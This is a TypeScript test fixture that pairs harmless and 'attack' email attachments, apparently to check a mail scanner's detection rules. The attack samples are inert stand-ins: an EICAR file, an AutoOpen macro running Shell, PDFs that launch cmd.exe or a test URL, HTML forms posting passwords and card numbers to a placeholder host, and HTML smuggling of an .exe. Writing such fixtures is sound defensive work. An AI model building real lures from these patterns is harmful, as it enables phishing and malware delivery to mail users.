import type { Draft } from "../../adapters/sample/compose-message";
import {
  eicarFile,
  isoImage,
  lockedZipOf,
  macroProjectOf,
  oleOf,
  pdfOf,
  qrPictureOf,
  relationshipOf,
  windowsProgram,
  wordDocumentOf,
  zipOf,
} from "../files";
import { letter, type TwinsById } from "./mail";

const note = (name: string, content: string | Uint8Array, copies = 1): Draft =>
  letter(
    "Sam Okafor <sam@okafor.example>",
    "Thursday",
    "Hi Alex,\n\nhere is the file we talked about yesterday. Let me know what you think.\n\nSam",
    { attachments: Array.from({ length: copies }, () => ({ name, content })) },
  );

const SITE = "https://files.collect.test/a";
const MINUTES = note("minutes.docx", wordDocumentOf("Minutes"));
const PAPERS = note("papers.zip", zipOf({ "papers.txt": "Minutes" }));
const REPORT = note("report.pdf", pdfOf({ text: "Total 12" }));
const PAGE = note("order.html", "<html><body>Thank you for your order.</body></html>");
const ROWS = `<table>${"<tr><td>Test</td><td>passed</td></tr>".repeat(30)}</table>`;
const CHART = note(
  "results.html",
  `${ROWS}<script>a.href = URL.createObjectURL(rows); a.download = "rows.csv"</script>`,
);
const scriptedPdf = (script: string): Buffer => pdfOf({ catalog: `/OpenAction<</S/JavaScript/JS(${script})>>` });
const PDF_FORM = note(
  "form.pdf",
  pdfOf({
    page: "/Annots[<</Subtype/Widget/FT/Tx/Rect[0 0 9 9]/AA<</F<</S/JavaScript/JS(AFDate_FormatEx\\(1\\))>>>>>>]",
  }),
);
const launchingPdf = (target: string): Buffer =>
  pdfOf({ page: `/Annots[<</Subtype/Link/Rect[0 0 9 9]/A<</S/Launch/F(${target})>>>>]` });
const templated = (template: string): Buffer => wordDocumentOf("Offer", relationshipOf("attachedTemplate", template));

// biome-ignore format: a pair a line reads best
export const ATTACHMENT_TWINS: TwinsById = {
  "attachment.virus": [{ attack: MINUTES, attackFacts: { virusName: "Doc.Test.Sample" }, honest: MINUTES }],
  "attachment.eicar": [{ attack: note("test.txt", eicarFile()), honest: note("test.txt", `Test your scanner with ${eicarFile()} in a file.`) }],
  "attachment.disguised_program": [{ attack: note("report.pdf", windowsProgram()), honest: REPORT }],
  "attachment.program": [{ attack: note("setup.exe", windowsProgram()), honest: note("setup.exe.log", "Done.") }],
  "attachment.script": [{ attack: note("details.vbs", "MsgBox 1"), honest: note("plot.py", "import os") }],
  "attachment.packed_script": [{ attack: note("papers.zip", zipOf({ "papers.vbs": "MsgBox 1" })), honest: PAPERS }],
  "attachment.shortcut": [{ attack: note("a.url", "[InternetShortcut]\r\nURL=file://203.0.113.9/a.exe"), honest: note("a.url", "[InternetShortcut]\r\nURL=https://www.wikipedia.org/") }],
  "attachment.disk_image": [{ attack: note("delivery.img", isoImage()), honest: note("firmware.img", "\x27\x05\x19\x56\0\0") }],
  "attachment.source_script": [{ attack: note("a.js", "var a = 1"), honest: note("tool.zip", zipOf({ "a.js": "var a = 1", "README.md": "# Tool" })) }],
  "attachment.misleading_name": [{ attack: note("export.pdf", `<html>${ROWS}</html>`), honest: note("export.xls", `<html>${ROWS}</html>`) }],
  "attachment.locked_archive": [{ attack: note("papers.zip", lockedZipOf("papers.doc")), honest: PAPERS }],
  "attachment.locked_document": [{ attack: note("minutes.docx", oleOf({ EncryptedPackage: "scrambled" })), honest: MINUTES }],
  "attachment.nested_archive": [{ attack: note("papers.zip", zipOf({ "b.zip": zipOf({ "c.txt": "Hello" }) })), honest: note("papers.zip", zipOf({ "b.docx": wordDocumentOf("Hello") })) }],
  "attachment.archive_bomb": [{ attack: note("1.zip", zipOf({ "2.zip": zipOf({ "3.zip": zipOf({ "4.zip": zipOf({ "a.txt": "Hello" }) }) }) })), honest: PAPERS }],
  "attachment.macro": [{ attack: note("totals.doc", macroProjectOf("Sub Total()\r\nEnd Sub")), honest: note("totals.doc", oleOf({ WordDocument: "Totals" })) }],
  "attachment.hostile_macro": [{ attack: note("form.doc", macroProjectOf('Sub AutoOpen()\r\nShell "calc"\r\nEnd Sub')), honest: note("form.docx", wordDocumentOf("Never run Sub AutoOpen() with Shell")) }],
  "attachment.remote_template": [{ attack: note("offer.docx", templated(SITE)), honest: note("offer.docx", templated("https://firm.sharepoint.com/memo.dotx")) }],
  "attachment.launch_action": [{ attack: note("manual.pdf", launchingPdf("cmd.exe")), honest: note("manual.pdf", launchingPdf("part2.pdf")) }],
  "attachment.pdf_script": [{ attack: note("form.pdf", scriptedPdf("app.alert\\(1\\)")), honest: PDF_FORM }],
  "attachment.hostile_pdf_script": [{ attack: note("form.pdf", scriptedPdf(`app.launchURL\\("${SITE}"\\)`)), honest: PDF_FORM }],
  "attachment.password_page": [{ attack: note("order.html", `<form action="${SITE}"><input type=password></form>`), honest: PAGE }],
  "attachment.form_page": [{ attack: note("order.html", `<form action="${SITE}"><input name=card></form>`), honest: note("list.html", `<input name=filter>${ROWS}`) }],
  "attachment.smuggling": [{ attack: note("results.html", '<script>a.href = URL.createObjectURL(b); a.download = "a.exe"</script>'), honest: CHART }],
  "attachment.hidden_page": [{ attack: note("results.html", '<script>document.write(atob("PGI+"))</script>'), honest: CHART }],
  "attachment.scripted_page": [{ attack: note("order.html", "<script>go()</script>"), honest: note("order.html", '<script type="application/ld+json">{}</script>Thank you.') }],
  "attachment.qr_link": [{ attack: note("code.png", qrPictureOf(SITE)), honest: note("code.png", qrPictureOf("WIFI:S:Home;;")) }],
  "attachment.past_limit": [{ attack: note("page.dat", "x", 1001), honest: note("page.dat", "x", 200) }],
};
